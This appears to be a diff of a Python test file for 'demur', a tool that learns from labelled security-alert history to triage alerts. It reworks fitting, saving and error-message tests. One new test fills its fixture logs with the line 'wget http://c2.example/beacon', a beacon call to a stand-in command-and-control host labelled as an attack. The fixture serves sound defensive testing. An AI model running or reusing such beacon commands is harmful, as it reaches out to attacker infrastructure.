@@ -1,3 +1,4 @@
+import json
 import random
 
 import msgspec
@@ -11,7 +12,9 @@ from demur.core.errors import ConfigurationError
 from demur.core.findings import Code
 from demur.core.memo import Memo
 from demur.core.opinion import Disposition
-from demur.judges.precedent import ALGORITHM, Fitted, PrecedentJudge, fit
+from demur.judges import fitted as fitting
+from demur.judges.fitted import FORMAT, Fitted
+from demur.judges.precedent import PrecedentJudge, fit
 from demur.judges.precedent.calibration import choose_threshold
 from demur.judges.precedent.features import features, outline
 from demur.judges.precedent.text import tokenised
@@ -105,21 +108,37 @@ def test_order_of_history_means_nothing(fitted, embedder):
 @pytest.mark.parametrize(
     ("history", "reason"),
     [
-        ([], "needs 19 malicious examples, and the history has 0."),
-        (web_history(30), "needs 19 malicious examples, and the history has 9, which support 0.1."),
+        ([], "needs 19 distinct attacks, and the history has 0."),
+        (web_history(30), "needs 19 distinct attacks, and the history has 9, which support 0.1."),
         (web_history(30) * 5, "the history has 9,"),
         (web_history(30, share=1), "no benign example"),
     ],
 )
-def test_too_small_a_history_holds_everything_and_says_why(history, reason, tmp_path, capsys):
+def test_too_small_a_history_holds_everything_and_says_why(history, reason, tmp_path):
     absent = Embedder(tmp_path, str(tmp_path))
-    fitted, report = fit(history, absent, max_miss=0.05)
+    fitted, _ = fit(history, absent, max_miss=0.05)
     judge = PrecedentJudge(fitted, absent)
     assert not judge.seat.qualified
     assert codes(judge, request("/pricing/about")) == [Code.UNCALIBRATED]
     assert reason in fitted.warnings[0]
-    show_fit(report)
-    assert "Every case is held" in capsys.readouterr().out
+
+
+def test_copies_of_one_attack_are_one_attack(demur, tmp_path):
+    def row(number, label, rule, log):
+        time = f"2025-01-01T10:{number:02}:00.000+0000"
+        record = {"id": str(number), "timestamp": time, "rule": {"id": rule, "level": 5}, "full_log": log}
+        return json.dumps({"label": label, "record": record | {"agent": {"name": "h1"}}}) + "\n"
+
+    history = tmp_path / "history.jsonl"
+    rows = [row(number, "TP", "100", "wget http://c2.example/beacon") for number in range(19)]
+    rows += [row(number, "FP", "200", "backup finished ok") for number in range(19, 24)]
+    history.write_text("".join(rows))
+    run = demur("fit", history, "--max-miss", 0.05, "--out", tmp_path / "judge")
+    assert (
+        "Every case is held: a miss rate of 0.05 needs 19 distinct attacks, and the history has 1."
+        in " ".join(run.out.split())
+    )
+    assert Fitted.load(tmp_path / "judge").holds_everything
 
 
 @pytest.mark.parametrize("max_miss", [0, 1, 5, float("nan")])
@@ -172,18 +191,24 @@ def test_conflicting_labels_and_telling_dates_are_named(embedder):
 
 def test_the_report_marks_what_is_chosen_and_what_is_unmeasured(embedder, capsys):
     quiet = Precedent(request("/about", rule="[red]\x1b", minute=7), malicious=False)
-    _, report = fit([*web_history(), quiet], embedder, max_miss=0.05)
+    history = [replace(one, case=replace(one.case, kind=Kind.ACTION)) for one in (*web_history(), quiet)]
+    fitted, report = fitting.fit(history, lambda: embedder, max_miss=0.05)
     assert (report.overall.closed.total, report.overall.missed.total) == (106, 45)
-    assert report.latest.tally.missed.total == 10
-    show_fit(report)
+    show_fit(history, fitted, report, None)
     lines = capsys.readouterr().out.splitlines()
+    assert "say nothing of a new kind of attack" in " ".join(lines)
     assert any(line.startswith("0.05 (chosen)") for line in lines)
     assert any(line.startswith("web [red]\\x1b") and "unmeasured" in line for line in lines)
 
 
-def test_a_saved_judge_comes_back_the_same(fitted, judge, embedder, tmp_path):
-    fitted.save(tmp_path / "judge")
-    loaded = Fitted.load(tmp_path / "judge")
+@pytest.fixture(scope="module")
+def whole(embedder):
+    return fitting.fit(web_history(), lambda: embedder, max_miss=0.05)[0]
+
+
+def test_a_saved_judge_comes_back_the_same(whole, fitted, judge, embedder, tmp_path):
+    whole.save(tmp_path / "judge")
+    loaded = Fitted.load(tmp_path / "judge").precedent_part()
     assert loaded.version == fitted.version
     assert PrecedentJudge(loaded, embedder).evaluate([ATTACK]) == judge.evaluate([ATTACK])
 
@@ -196,14 +221,14 @@ def test_a_saved_judge_comes_back_the_same(fitted, judge, embedder, tmp_path):
         (lambda content: content.replace(b"sqlmap", b"sqlm\xffp"), "damaged"),
         (
             lambda content: msgspec.msgpack.encode(
-                msgspec.msgpack.decode(content) | {"algorithm": ALGORITHM + 1}
+                msgspec.msgpack.decode(content) | {"algorithm": FORMAT + 1}
             ),
             "newer",
         ),
     ],
 )
-def test_a_spoiled_file_is_refused(fitted, tmp_path, spoil, message):
-    fitted.save(tmp_path)
+def test_a_spoiled_file_is_refused(whole, tmp_path, spoil, message):
+    whole.save(tmp_path)
     [path] = tmp_path.iterdir()
     path.write_bytes(spoil(path.read_bytes()))
     with pytest.raises(ConfigurationError, match=message):
